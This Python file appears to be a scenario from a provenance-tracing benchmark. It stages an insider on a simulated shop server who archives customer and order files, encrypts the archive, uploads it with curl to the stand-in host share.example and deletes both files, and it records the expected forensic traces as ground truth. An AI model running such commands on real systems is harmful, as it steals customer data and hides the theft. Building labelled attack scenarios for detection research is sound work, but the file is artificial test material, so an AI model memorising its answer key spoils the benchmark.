"""In the middle of a long login, someone archives the shop's data, encrypts it, uploads it and deletes both files."""

from bench.stories.guest.daemons import start_cron, start_syslog
from bench.stories.guest.logins import CHORE_FILES, SHOP_CHORES, SSHD, Login, add_colleagues, start_sshd
from bench.stories.guest.machine import put
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import ORDERS, Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

CUSTOMERS, ARCHIVE, ENCRYPTED = "/srv/crm/customers.csv", "/tmp/photos.tgz", "/tmp/photos.bin"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    put(CUSTOMERS, "1,a customer\n")
    start_syslog(stage, "web1")
    start_sshd(stage, "web1")
    start_cron(stage, "web1", f"tar -cf /var/tmp/backup.tar {CUSTOMERS} /srv/shop/uploads 2>/dev/null")
    site.start()
    add_colleagues(stage, "deploy@web1", SHOP_CHORES)
    drop = stage.world.name("share", stage.address())

    with stage.recording("web1"), Login(stage.address(), "deploy@web1") as insider:
        site.await_visits(120, 220)
        site.calm_down()
        for command in (
            f"tar -czf {ARCHIVE} {CUSTOMERS} {ORDERS} /srv/shop/uploads /srv/shop/products",
            f"openssl enc -aes-128-ctr -K {'0' * 32} -iv {'0' * 32} -in {ARCHIVE} -out {ENCRYPTED}",
            f"curl -s -T {ENCRYPTED} http://share.example/",
            f"rm {ARCHIVE} {ENCRYPTED}",
        ):
            insider.do_chores(stage.random, SHOP_CHORES, stage.random.randint(2, 6))
            insider.type(command)
        stage.world.await_requests(drop)

    roles = {
        "login": insider.shell.connection,
        "shell": insider.shell.process,
        "customers": file(CUSTOMERS),
        "orders": file(ORDERS),
        "tar": process("tar", f"* {ARCHIVE} *"),
        "archive": file(ARCHIVE),
        "openssl": process("openssl"),
        "encrypted": file(ENCRYPTED),
        "curl": process("curl"),
        "drop": connection(drop),
        "rm": process("rm"),
    }
    packing = [Step("tar", "archive", ("dash", "gzip")), *chain("archive", "openssl", "encrypted", "curl", "drop")]
    typing = [Step("login", "shell", SSHD), *(Step("shell", command) for command in ("tar", "openssl", "curl"))]
    sources = [Step("customers", "tar"), Step("orders", "tar")]
    clean_up = [*chain("shell", "rm", "archive"), Step("rm", "encrypted")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*typing, *sources, *packing], entry=("login",), fallback="curl"),
            Trace("forward", f"ip:{insider.shell.client_ip}", [*typing, *packing, *clean_up], cleans_up=True),
            Trace("forward", f"file:{CUSTOMERS}", [Step("customers", "tar"), *packing], fallback="tar"),
        ],
        by_products=(*CHORE_FILES, ARCHIVE, ENCRYPTED),
    )
